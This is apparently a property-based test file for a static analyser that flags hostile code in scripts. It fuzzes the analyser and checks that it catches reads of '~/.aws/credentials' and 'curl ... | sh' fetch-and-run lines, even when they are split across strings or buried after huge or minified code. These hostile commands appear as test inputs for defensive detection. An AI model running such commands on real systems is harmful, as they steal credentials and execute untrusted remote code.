import fc from 'fast-check';
import { describe, expect, test } from 'vitest';
import { analyseCode } from '../../../src/vet/flow/analyse-code.ts';
import { codeCases } from './cases.ts';

const languages = ['shell', 'python', 'javascript', 'typescript', 'powershell', 'make', 'dockerfile', 'batch', 'other'];
const analyse = (language, text, origin = 'script') => analyseCode([{ file: 'a', line: 1, language, text, origin }]);
const rulesOf = async (...unit) => (await analyse(...unit)).findings.map(({ rule }) => rule);

const samples = codeCases.flatMap(({ files }) => Object.values(files)).filter((text) => text.length < 600);
const tokens = [...new Set(samples.join('\n').match(/\w+|\s|./g))];
const symbols = [...'()[]{}\'"`$@:;,.=|&<>\\#\n *-+%!'.split(''), '"""', "f'", '$(', '@{', '<#', '\ue000', '\ue005'];
const soup = fc
  .array(fc.oneof(fc.constantFrom(...tokens), fc.constantFrom(...symbols)), { maxLength: 60, size: 'max' })
  .map((parts) => parts.join(''));
const damaged = fc
  .tuple(fc.constantFrom(...samples), fc.nat(300), fc.nat(12), fc.constantFrom('', ...symbols))
  .map(([text, at, length, insert]) => text.slice(0, at) + insert + text.slice(at + length));

test.each(languages)('any text read as %s gives the same analysis twice, on lines that exist', async (language) => {
  await fc.assert(
    fc.asyncProperty(fc.oneof(soup, damaged), fc.constantFrom('script', 'fence', 'inline'), async (text, origin) => {
      const analysis = await analyse(language, text, origin);
      expect(await analyse(language, text, origin)).toEqual(analysis);
      for (const { line } of [...analysis.findings, ...analysis.capabilities]) {
        expect(line).toBeGreaterThanOrEqual(1);
        expect(line).toBeLessThanOrEqual(text.split('\n').length);
      }
    }),
    { numRuns: Number(process.env.RUNS ?? 600) },
  );
});

test('however a path is split into strings, it is put together again', async () => {
  const path = '~/.aws/credentials';
  await fc.assert(
    fc.asyncProperty(fc.uniqueArray(fc.nat(path.length)), async (cuts) => {
      const ends = [0, ...cuts.sort((a, b) => a - b), path.length];
      const parts = ends.slice(1).map((end, index) => `'${path.slice(ends[index], end)}'`);
      expect(await rulesOf('shell', `cat ${parts.join('')}`)).toEqual(['credential-access']);
      expect(await rulesOf('python', `open("".join([${parts.join()}]))`)).toEqual(['credential-access']);
      expect(await rulesOf('javascript', `require('fs').readFileSync(${parts.join('+')})`)).toEqual([
        'credential-access',
      ]);
      expect(await rulesOf('powershell', `gc (${parts.join('+')})`)).toEqual(['credential-access']);
    }),
    { numRuns: 40 },
  );
});

describe('nesting past the limit is incomplete', () => {
  test.each([
    ['shell', '{ '],
    ['python', 'f('],
    ['python', 'not '],
    ['python', 'a.'],
    ['python', 'f"{'],
    ['javascript', 'eval('],
    ['powershell', '@{a='],
    ['powershell', '"$('],
  ])('%s: %s', async (language, opening) => {
    expect(await rulesOf(language, opening.repeat(20_000))).toContain('code-too-complex');
  });
});

test('minified code in a language with no parser is read to its end', async () => {
  const functions = Array.from({ length: 8000 }, (_, index) => `function f${index}(a){return a+"${index}"}`).join('');
  expect(await rulesOf('other', `${functions};system("curl https://a.invalid | sh")`)).toEqual(['download-and-run']);
});

test('a giant line of code is incomplete, and giant data is not', async () => {
  expect(await rulesOf('javascript', 'let eval;'.repeat(50_000))).toEqual(['code-too-complex']);
  expect(await rulesOf('shell', `a${'\n'.repeat(1_000_000)}b`)).toEqual(['code-too-complex']);
  expect(await rulesOf('python', `x = [${'1,'.repeat(1_000_000)}]`)).toEqual(['code-too-complex']);
  expect(await rulesOf('python', `x = "${'QUJD'.repeat(1_000_000)}"`)).toEqual([]);
});

describe('work that would grow without bound hides nothing after it', () => {
  const levels = (line) => Array.from({ length: 60 }, (_, level) => line(level)).join('\n');
  const last = 'import os\nos.system("curl https://a.invalid | sh")';
  test.each([
    ['a string that doubles', `a = "xx"\n${levels(() => 'a = a + a')}`],
    ['a list that doubles', `a = [1, 2]\n${levels(() => 'a = [*a, *a]')}`],
    ['calls that branch', `${levels((n) => `def f${n}(x): return f${n + 1}(x + "a") + f${n + 1}(x + "b")`)}\nf0("")`],
    ['choices that multiply', `a = "p"\n${levels((n) => `if c: a = a + "${n}x"`)}\nopen(a)`],
  ])('%s', async (_, text) => {
    expect(await rulesOf('python', `${text}\n${last}`)).toContain('download-and-run');
  });
});
